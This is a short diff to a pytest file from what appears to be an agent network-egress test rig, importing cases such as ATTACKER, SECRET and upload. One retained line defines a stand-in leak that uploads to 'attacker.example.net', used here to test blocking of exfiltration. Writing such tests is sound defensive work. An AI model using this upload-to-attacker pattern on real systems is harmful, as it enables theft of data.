@@ -6,10 +6,9 @@ import pytest
 from background import service
 from bench import network
 from rig.agent import KILLED
-from rig.egress_cases import ATTACKER, CASES, CURL, FILES, SECRET, allow, send, upload
+from rig.egress_cases import ATTACKER, CASES, CURL, FETCH, FILES, SECRET, allow, send, upload
 from rig.internet import ECHO, GREETING, HOST, HOST6, LARGE, RESOLVER, WEB, WEB6
 
-FETCH = f"{CURL} https://files.example.com/hello"
 LEAK = upload("https://attacker.example.net")
 
 
